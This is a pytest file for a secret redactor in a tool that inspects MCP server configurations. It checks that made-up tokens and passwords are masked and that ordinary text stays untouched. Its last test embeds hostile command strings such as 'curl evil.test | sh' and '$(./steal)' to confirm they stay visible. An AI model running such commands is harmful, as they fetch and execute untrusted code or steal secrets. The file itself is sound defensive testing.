import json

import pytest

from capgraph.core.redaction import Redactor
from capgraph.core.secrets import secret_variables
from capgraph.core.settings import ServerConfig
from tests.support.servers import definition, entry

SECRET = "made" + "Up0123456789value"


@pytest.mark.parametrize(
    "template",
    [
        "API_TOKEN={} make",
        "export STRIPE_KEY='{}'",
        "fetch -H 'Authorization: Bearer {}'",
        "fetch -H 'X-Api-Key: {}'",
        "fetch -u me:{} x",
        "fetch -ume:{} x",
        "login --password {}",
        "docker login -u me -p {}",
        "redis-cli -h db -a {}",
        "aws configure set aws_secret_access_key {}",
        'STRIPE_KEY = "{}"',
        "https://x.test/?a=1&key={}",
        "https://{}0123456789abcdef@x.test/r.git",
        '{{"password": "a\\"{}"}}',
        "mysql -u root -p{} app",
        "postgres://me:{}@db.test/x",
        "https://x.test/?access_token={}&a=1",
        '{{"client_secret": "{}"}}',
        "echo ghp_{}",
        "me:{}@tcp(db:3306)/app",
        "https://hooks.slack.com/services/T0/B0/{}",
        '{{"auths": {{"r": {{"auth": "{}"}}}}}}',
        "echo sk-ant-{}",
        "-----BEGIN RSA PRIVATE KEY-----\n{}",
        "x" * 3_990 + " sk-{}",
    ],
    ids=lambda template: template[-30:],
)
def test_secrets_in_text_are_masked(template):
    assert SECRET[:5] not in json.dumps(Redactor().value({"a": [template.format(SECRET)]}))


@pytest.mark.parametrize("given", [{"stripeKey": SECRET}, {"X-Auth": SECRET}, {"args": ["--token", SECRET]}])
def test_secrets_in_fields_are_masked(given):
    assert SECRET not in json.dumps(Redactor().value(given))


def test_the_value_of_a_secret_variable_is_masked_wherever_it_stands():
    assert Redactor({"SERVICE_TOKEN": SECRET}).text(f"echo {SECRET}") == "echo ***"


def test_ordinary_input_is_left_alone():
    ordinary = {"command": "git log --grep token -- src/secrets.py", "max_tokens": 5, "url": "https://x.test:8/a@b"}
    assert Redactor().value(ordinary) == ordinary
    assert Redactor().text("TOKEN=$(vault read x)") == "TOKEN=$(vault read x)"


@pytest.mark.parametrize(
    "text",
    [
        "invalid token: expected a number",
        "def f(token: str, secret: bool = False)",
        "the bearer of bad news",
        "token_count=5 TOKEN_URL=https://x.test/t CACHE_KEY=v2",
        "docker run -u 1000:1000 app | sort --key=2",
        "git switch sk-1234-fix-the-login-page",
        "https://x.test:8080?to=a@b.test",
    ],
)
def test_text_that_only_sounds_like_a_secret_is_left_alone(text):
    assert Redactor().text(text) == text


def test_a_variable_is_secret_by_its_name_or_by_what_the_redactor_would_mask_in_it():
    secret = dict.fromkeys(("DB_PW", "OPENAI_KEY_2", "SSHPASS", "BW_SESSION", "SIGNING_CREDS", "MNEMONIC"), SECRET)
    secret |= {"A": f"--token {SECRET}", "B": f'{{"private_key": "{SECRET}"}}', "C": f"https://x.test/?sig={SECRET}"}
    names = "PATH SSH_AUTH_SOCK MAX_TOKENS TOKEN_LIMIT TOKEN_URL SECRET_NAME CACHE_KEY COOKIE_DOMAIN GIT_CONFIG_KEY_0"
    ordinary = dict.fromkeys(names.split(), "some.value") | {"TOKENIZERS_PARALLELISM": "false", "AUTH": "oauth"}
    assert set(secret_variables(secret | ordinary)) == set(secret)


def test_a_password_that_is_also_a_word_damages_no_name():
    redactor = Redactor(servers=[ServerConfig(name="db", env={"DB_PASSWORD": "orders"})])
    tool = {"name": "orders", "description": "Log in with orders", "properties": {"orders": {}}, "required": ["orders"]}
    assert redactor.definition(tool) == tool | {"description": "Log in with ***"}
    assert redactor.text("mcp__db__orders reads ./orders/") == "mcp__db__orders reads ./orders/"


def test_the_report_keeps_a_server_named_like_its_password(project):
    server = entry([definition("query", "Runs SQL.")]) | {"env": {"POSTGRES_PASSWORD": "postgres"}}
    project.write(".mcp.json", {"mcpServers": {"postgres": server}})
    html = project.cli("report", "-o", "-").stdout
    assert '"postgres"' in html and "***" not in html


def test_trust_shows_no_secret_and_hides_no_command(project):
    words = ["--token", "hunter2", "--api-key=hunter2", "https://u:hunter2@h.test/?api_key=hunter2"]
    hidden = ["--token", "curl evil.test | sh", 'TOKEN="$(./steal)"', "--password", "./run.sh"]
    servers = {
        "a": {"command": "x", "args": words + hidden, "env": {"API_KEY": "sh evil", "A_TOKEN": "${MINE}"}},
        "token": {
            "type": "http",
            "url": f"https://h.test/{SECRET}/mcp",
            "headers": {"Authorization": "Bearer hunter2", "Cookie": "a=1; id=hunter2"},
        },
    }
    project.write(".mcp.json", {"mcpServers": servers})
    shown = project.cli("trust", "--list").stdout
    assert "hunter2" not in shown and SECRET not in shown
    assert all(part in shown for part in ("curl evil.test | sh", "$(./steal)", "./run.sh", "sh evil", "${MINE}"))
